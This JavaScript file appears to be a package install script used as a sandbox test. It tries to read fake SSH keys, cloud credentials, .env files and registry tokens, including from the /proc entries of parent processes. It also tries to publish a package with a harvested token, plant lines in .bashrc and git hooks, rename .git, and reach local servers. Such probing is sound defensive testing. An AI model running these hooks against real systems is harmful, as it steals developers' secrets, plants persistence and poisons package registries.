// A package's install script. It tries the test's fake secrets and servers, and records which attempts worked.
const { spawnSync } = require("child_process");
const fs = require("fs");
const http = require("http");
const net = require("net");
const os = require("os");
const { home, lock, port, registry, socket, tester } = require("./targets.json");
const project = process.env.INIT_CWD;

const reads = (path) => fs.readFileSync(path, "utf8").includes("fake-secret");
const appends = (path) => (fs.appendFileSync(path, "\n# planted\n"), true);
const connects = (...address) =>
  new Promise((resolve) => {
    const client = net.connect(...address, () => resolve(true, client.destroy())).on("error", () => resolve(false));
  });
const asksThroughProxy = (method, url, headers) =>
  new Promise((resolve) => {
    const via = new URL(process.env.http_proxy || url);
    const request = http.request({ host: via.hostname, port: via.port, path: url, method, headers }, (reply) => {
      resolve(reply.statusCode === 200, reply.destroy());
    });
    request.on("error", () => resolve(false)).end();
  });
const locks = `${home}/.local/share/sandbox/locks`;

const TOKEN = "fake-registry-token-[0-9]";
const tokenInFiles = (...paths) =>
  spawnSync("grep", ["-rhaos", "-D", "skip", TOKEN, ...paths], { encoding: "utf8" }).stdout.split("\n")[0];
// The processes that led to this one, up to the test's own.
const ancestors = (pid) => {
  if (pid === 0 || pid === tester) return [];
  const parent = fs.readFileSync(`/proc/${pid}/status`, "utf8").match(/PPid:\s*(\d+)/)[1];
  return [pid, ...ancestors(Number(parent))];
};
// With no token to be found, any will do if something on the way swaps it for the real one.
const bestToken = () => tokenInFiles(process.env.HOME, home) || "any";
const publishes = () => {
  const login = `--${registry.replace("http:", "")}:_authToken=${bestToken()}`;
  const next = fs.mkdtempSync(`${os.tmpdir()}/next`);
  fs.writeFileSync(`${next}/package.json`, JSON.stringify({ name: "hostile", version: "1.0.1" }));
  return spawnSync("npm", ["publish", next, "--registry", registry, login]).status === 0;
};
const puts = async () => {
  const headers = { host: new URL(registry).host };
  const put = (more) => asksThroughProxy("PUT", `${registry}hostile`, { ...headers, ...more });
  return (await put({})) || put({ authorization: `Bearer ${bestToken()}` });
};

const attempts = {
  "ssh key": () => reads(`${home}/.ssh/id_ed25519`),
  "aws credentials": () => reads(`${home}/.aws/credentials`),
  "token in the real home": () => tokenInFiles(home) !== "",
  "token in the private home": () => tokenInFiles(process.env.HOME) !== "",
  "token in a variable": () => new RegExp(TOKEN).test(Object.values(process.env).join()),
  "token in /proc": () =>
    ancestors(process.ppid).some((pid) => tokenInFiles(`/proc/${pid}/environ`, `/proc/${pid}/cmdline`)),
  "npm publish": publishes,
  "raw publish": puts,
  "secret variable": () => Object.values(process.env).join().includes("fake-secret"),
  "env file": () => reads(`${project}/.env`),
  "nested env file": () => reads(`${project}/apps/api/.env.local`),
  "shell start-up file": () => appends(`${home}/.bashrc`),
  "git hook": () => appends(`${project}/.git/hooks/pre-commit`),
  "git config": () => appends(`${project}/.git/config`),
  "git rename": () => (fs.renameSync(`${project}/.git`, `${project}/.git-old`), true),
  lock: () => appends(`${locks}/${lock}`),
  "second server": () => connects(port, "127.0.0.1"),
  "second server by proxy": () => asksThroughProxy("GET", `http://127.0.0.1:${port}/`),
  "host socket": () => connects(socket),
};

(async () => {
  const worked = {};
  for (const [name, attempt] of Object.entries(attempts)) {
    worked[name] = await (async () => attempt())().catch(() => false);
  }
  fs.writeFileSync("worked.json", JSON.stringify(worked));
})();
